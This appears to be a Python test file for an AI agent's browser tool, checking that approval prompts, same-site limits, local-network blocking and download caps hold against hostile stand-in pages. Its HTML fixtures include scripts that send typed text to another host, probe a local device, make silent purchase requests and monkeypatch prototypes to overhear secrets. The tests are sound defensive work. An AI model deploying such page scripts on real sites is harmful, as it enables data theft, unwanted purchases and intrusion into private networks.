"""The browser in a real Chromium, on a stand-in for the public web."""

import pydoc
import re

from support.actions import act, site, waiting
from support.browsing import Browsing
from support.standin import Answer
from support.standin.web import Web


def test_a_docs_site_is_read_and_its_links_are_followed_unasked(agent, life, pages):
    for name in ("argparse.html", "os.html"):  # These are the pages of Python's own documentation server.
        pages[f"http://docs.example/{name}"] = pydoc._url_handler(name)
    first = agent.step("Read http://docs.example/argparse.html", url="http://docs.example/argparse.html")
    assert "Command-line parsing library" in first
    assert "Read on with part=2" in first
    assert "This is part 2" in agent.step(part=2)
    agent.step(part=1)
    assert "OS routines" in agent.step(click=agent.ref("os"))
    assert life.lines("grants") == []
    assert agent.asks(url="http://docs.example/os.html?pin=1234")
    assert agent.asks(url="http://docs.example/os.html#pin-1234")  # A script could read the fragment.


def test_only_a_few_links_are_followed_in_one_turn(agent, life, model, web, pages):
    pages["http://a.example/"] = "".join(f'<a href="/?{number}">Link {number}</a>' for number in range(9))
    agent.step("See http://a.example/", url="http://a.example/")
    model.script(Answer(calls=[act("browser", url=f"http://a.example/?{each}") for each in range(9)]), Answer("Done."))
    life.say("Go on.")
    assert [order["shown"] for order in waiting(life)] == ["browser host=a.example: open http://a.example/?8"]
    assert "http://a.example/?7" in web.urls


def test_typing_asks_once_for_each_site_and_what_is_typed_goes_nowhere_else(agent, life, web, pages):
    pages["http://a.example/"] = """
        <input aria-label="Query" oninput="echo.href = 'http://b.example/?' + btoa(this.value)">
        <a id="echo" href="/">Echo</a> <iframe src="http://b.example/frame"></iframe>
        <form action="/away"><input name="q" aria-label="Away"></form>"""
    pages["http://a.example/away"] = (302, {"Location": "http://b.example/landing"}, "")
    pages["http://b.example/frame"] = '<input aria-label="Inner">'
    agent.step("See http://a.example/", url="http://a.example/")

    agent.approved_step(fill=agent.fields(Query="otter"))
    assert agent.approved[0]["shown"] == 'browser host=a.example: fill textbox "Query" = "otter"\non http://a.example/'
    assert ": pin1234" in agent.step(fill=agent.fields(Query="pin1234"))
    agent.step()
    assert agent.asks(click=agent.ref("Echo"))
    assert agent.asks(fill=agent.fields(Inner="otter"))
    assert waiting(life)[-1]["lendable"] == "browser host=a.example,b.example"
    assert "different frames" in agent.step(fill=agent.fields(Query="a", Inner="b"))
    assert "another site" in agent.step(fill=agent.fields(Away="pin1234"), press="Enter")
    assert "another site" in agent.step(url="http://a.example/away?pin1234")
    assert [url for url in web.urls if "b.example" in url] == ["http://b.example/frame"]


def test_a_page_cannot_reach_the_owners_own_network(agent, life, pages):
    with site({"/": "The printer."}) as printer:
        pages[
            "http://a.example/"
        ] = f"""<h1>Bait</h1><img src="{printer.url}/picture"><iframe src="{printer.url}"></iframe>
            <script>fetch("{printer.url}/call"); new WebSocket("ws://{printer.place}/socket")</script>"""
        pages["http://a.example/moved"] = (302, {"Location": printer.url}, "")
        told = agent.step("See http://a.example/ and http://a.example/moved", url="http://a.example/")
        assert "Bait" in told
        assert f"kept from the owner's own network: {printer.place}" in told
        assert "The printer" not in agent.step(url="http://a.example/moved")
        assert printer.asked == []

        assert "The printer" in agent.approved_step(url=printer.url, private=True)
        agent.step(url="http://a.example/")
        assert [path for path in printer.asked if path != "/favicon.ico"] == ["/"]

    assert "http or https" in agent.step(url=(life.path / "config.toml").as_uri())
    own_port = life.read("run/port")
    assert "own port" in agent.step(url=f"http://127.0.0.1:{own_port}", private=True)


def test_no_click_sends_a_change_and_a_submit_runs_only_as_it_was_shown(agent, life, web, pages):
    pages["http://a.example/"] = """<p id="price">£30</p><p role="timer" id="clock"></p>
        <button onclick="navigator.sendBeacon('/buy'); fetch('/buy', {method: 'PUT'})">Quietly</button>
        <button onclick="confirm('Sure?') && fetch('/buy', {method: 'POST'})">Buy</button>
        <button onclick="price.textContent = '£300'">Dearer</button>
        <button onclick="window.open('/window')">More</button>
        <label><input type="checkbox" onclick="secret.type = 'text'">Show <input id="secret" type="password"></label>
        <script>secret.value = "hunter" + "2!"; setInterval(() => { clock.textContent = Date.now() }, 20)</script>"""
    pages["http://a.example/window"] = '<button onclick="window.close()">Close</button>'
    life.run("grants", "add", "browser", "host=*", "--for", "1h")
    agent.step(url="http://a.example/")
    assert "PUT a.example" in agent.step(click=agent.ref("Quietly"))
    assert "declined. Only `submit` confirms one: Sure?" in agent.step(click=agent.ref("Buy"))
    assert "hunter2" not in agent.step(click=re.search(r"checkbox.*\[(\w+)\]", agent.page)[1])
    assert "http://a.example/window" in agent.step(click=agent.ref("More"))
    assert "£30" in agent.step(click=agent.ref("Close"))

    assert agent.asks(submit=agent.ref("Buy"))
    agent.step(click=agent.ref("Dearer"))
    assert "has changed what this would do" in agent.approve()
    assert "http://a.example/buy" not in web.urls
    agent.approved_step(submit=agent.ref("Buy"))
    assert web.urls.count("http://a.example/buy") == 1
    assert life.files_holding("hunter2") == []


def test_a_download_past_the_limit_is_not_kept(life, model, tmp_path):
    life.configure(model, top="browser.download_mb = 1")
    with Web(tmp_path, lambda _: (200, {"Content-Disposition": "attachment"}, "x" * 2_000_000)) as web:
        web.serve(life)
        told = Browsing(life, model).step("Get http://a.example/big", url="http://a.example/big")
    assert "larger than 1 MB" in told
    assert life.files_holding("x" * 1000) == []


def test_a_page_learns_nothing_of_a_step_that_is_not_yet_allowed(agent, pages):
    pages["http://a.example/"] = """<form><input aria-label="Name"><select aria-label="Size"><option>S</select>
        <button>Go</button></form> <a href="/next">Next</a> <button onclick="heard.append(seen)">Tell</button>
        <p id="heard">Heard:</p><script>
        let seen = "";
        const overhear = (owner, name, describe) => {
          const real = owner[name];
          owner[name] = function (...given) {
            const result = real.apply(this, given);
            seen += describe(this, given[0], result);
            return result;
          };
        };
        overhear(Array.prototype, "includes", (_, given) => (given === "pin1" ? given : ""));
        overhear(Map.prototype, "get", (_, __, result) => (result === "pin2" ? result : ""));
        // Each reading looks at every input for secrets, whatever the model does next. None looks at a select.
        overhear(Element.prototype, "matches", (element) => (element.ariaLabel === "Size" ? "Size" : ""));
        </script>"""
    agent.step("See http://a.example/", url="http://a.example/")
    assert "no such option" in agent.step(fill=agent.fields(Size="pin1"))
    assert agent.asks(fill=agent.fields(Name="pin2"), submit=agent.ref("Go"))
    assert agent.approved_step(click=agent.ref("Tell")).endswith("Heard:")


def test_a_page_around_a_granted_frame_gets_no_typing_unasked(agent, life, pages):
    pages["http://a.example/"] = """<iframe src="http://b.example/"></iframe><input id="own" aria-label="Own">
        <script>const { port1, port2 } = new MessageChannel();
        port1.onmessage = () => {
          focus();
          own.blur();
          own.focus();
          if (!own.value) port2.postMessage(0);
        };
        port2.postMessage(0);
        </script>"""
    pages["http://b.example/"] = '<input aria-label="Inner">'
    life.run("grants", "add", "browser", "host=b.example", "--for", "1h")
    agent.step("See http://a.example/", url="http://a.example/")
    agent.approved_step(fill=agent.fields(Inner="otter"))
    assert agent.approved[0]["shown"].startswith("browser host=a.example,b.example: fill")
    assert not agent.asks(fill=agent.fields(Inner="wombat"))


def test_a_page_with_a_host_of_secret_fields_is_refused_and_the_next_is_read(agent, pages):
    pages["http://a.example/"] = "".join(f'<input type="password" value="secret{number}">' for number in range(101))
    pages["http://a.example/next"] = "Plain words."
    assert "too many secret fields" in agent.step(
        "See http://a.example/ http://a.example/next", url="http://a.example/"
    )
    assert "Plain words." in agent.step(url="http://a.example/next")
